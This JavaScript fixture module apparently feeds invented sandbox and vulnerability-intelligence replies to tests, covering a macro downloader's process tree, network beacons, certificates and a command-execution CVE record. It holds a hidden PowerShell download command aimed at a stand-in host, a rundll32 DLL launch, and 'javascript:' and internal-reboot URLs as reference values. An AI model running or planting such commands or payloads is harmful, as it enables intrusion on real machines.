// The parts of a reply that only the full report shows, in the service's wire format. Invented, like the stories.
import { FILES } from './stories.js';

export const stamp = (daysAgo) =>
  new Date(Date.now() - (daysAgo * 24 + 1) * 3_600_000).toISOString().slice(0, 19).replace('T', ' ');
export const day = (daysAgo) => stamp(daysAgo).slice(0, 10);

export const SAMPLE_LIST = [
  {
    sha256: FILES.loader.sha256,
    scan_time: stamp(3),
    ratio: '14/22',
    malware_type: 'Downloader',
    malware_family: 'ExampleLoader',
  },
];

export const certificatesOf = (subject) => [
  { subject, issuer: subject, status: '3', status_desc: '', revoked: false, begin: day(20), end: day(-345) },
  {
    subject,
    issuer: 'Example CA',
    status: '1',
    status_desc: 'Expired',
    revoked: false,
    begin: day(500),
    end: day(135),
  },
];

export const PORTS = [
  { port: 22, module: 'ssh', product: 'OpenSSH', version: '9.2', detail: '' },
  { port: 8443, module: 'https', product: 'Example Panel', version: '', detail: '' },
];

export const addressWhois = (owner) => ({
  inetnum: {
    inetnum: '203.0.113.0 - 203.0.113.255',
    net_name: 'EXAMPLE-NET',
    descr: owner,
    country: 'NL',
    source: 'RIPE',
    update_date: '1970-01-01T00:00:00Z',
  },
  irt: { irt: 'IRT-EXAMPLE', abuse_mailbox: 'abuse@example.com' },
});

export const SANDBOXES = ['win10_1903_enx64_office2016', 'win7_sp1_enx86_office2013'];

const signature = (severity, en, attck_id, title, ioc) => ({
  severity,
  name: en.toLowerCase().replaceAll(' ', '_'),
  description: JSON.stringify({ en, cn: '示例' }),
  attck_id,
  attck_info: title ? { title } : {},
  marks: [{ type: 'ioc', ioc: { pid: [2204], category: 'file', ioc } }],
});

const process = (pid, process_name, command_line, ...children) => ({ pid, process_name, command_line, children });

/** What the loader does. In the older environment it stops early. */
export function runOf(sandbox) {
  const shell = process(
    3188,
    'powershell.exe',
    'powershell -w hidden -c "iwr https://login.example.net/verify"',
    process(4410, 'rundll32.exe', 'rundll32 C:\\Users\\Public\\upd.dll,Start'),
  );
  if (sandbox !== SANDBOXES[0])
    return {
      signature: [signature(1, 'Shows an error and exits', '', '', 'EXCEL.EXE')],
      pstree: { children: [process(900, 'EXCEL.EXE', '')] },
    };
  return {
    signature: [
      signature(1, 'Reads the computer name', 'T1082', 'System Information Discovery', 'GetComputerNameW'),
      signature(3, 'An Office program starts a shell', 'T1059.001', 'PowerShell', 'powershell.exe'),
      signature(2, 'Starts itself at logon', 'T1547', 'Boot or Logon Autostart Execution', 'HKCU\\Software\\Run\\upd'),
    ],
    pstree: {
      children: [process(2204, 'EXCEL.EXE', '"EXCEL.EXE" invoice_0412.xlsm', shell, process(3301, 'splwow64.exe', ''))],
    },
    network: {
      dns: [{ request: 'beacon.example.org', type: 'A', answers: [{ type: 'A', data: '203.0.113.44' }] }],
      http: [{ method: 'GET', url: 'https://login.example.net/verify', host: 'login.example.net' }],
      tcp: [{ src: '100.64.8.14', dst: '203.0.113.44', dport: 8443, process_name: 'rundll32.exe' }],
      udp: [],
    },
    dropped: [
      {
        name: 'upd.dll',
        filepath: 'C:\\Users\\Public\\upd.dll',
        type: 'PE32 DLL',
        size: 91_136,
        sha256: FILES.unseen.sha256,
        threat_level: 'malicious',
      },
    ],
    static: {
      basic: { file_type: 'Excel workbook with macros' },
      details: { pe_sections: [], pe_basic: { time_stamp: '1970-01-01 08:00:00' } },
    },
    strings: { '3188_1': ['Auto_Open', 'beacon.example.org'], pcap: ['User-Agent: ExampleLoader/1.0'] },
  };
}

export const VULNERABILITY = {
  basic_info: {
    cve_id: 'CVE-2031-1044',
    xve_id: 'XVE-2031-100',
    vuln_name: 'Example Gateway runs commands from a header',
    vuln_category: 'Remote Code Execution',
    description:
      'Example Gateway passes a request header to a shell, so anyone who can reach its login page can run commands.',
    publish_time: Math.floor(Date.now() / 1000) - 40 * 86_400,
    update_time: 0,
    references: [
      { text: '', url: 'https://vendor.example.com/advisories/7' },
      { url: 'javascript:alert(1)' },
      { url: 'http://10.0.0.1/reboot' },
    ],
    timeline: [{ event_time: stamp(40), event_list: ['Public Disclosure'] }],
  },
  evaluation: {
    x_vpt: { vpr: 9.6, risk_level: 'High' },
    cvss_v3: {
      cvss_basic_score: 9.8,
      cvss_grade: 'CRITICAL',
      cvss_vector_string: 'AV:N/AC:L/PR:N/UI:N/S:U/C:H/I:H/A:H',
    },
    cvss_v2: {},
  },
  intelligence: { tag: ['KEV'], has_kev: true, has_poc_public: true, has_solution: true },
  impact: {
    affected_vendors_products: [
      {
        vendor: 'Example Corp',
        product: 'Example Gateway',
        version_comparison: { version_list: [{ range: '4.0<=version<4.7' }] },
      },
    ],
  },
  pocs: [{ title: 'A one-line exploit', url: 'https://code.example.org/poc', x_verified: true }],
  solutions: [{ type: 1, text: 'Upgrade to 4.7.', url: 'https://vendor.example.com/downloads', source: ['Vendor'] }],
  link: 'https://portal-test.example.net/XVE-2031-100',
};
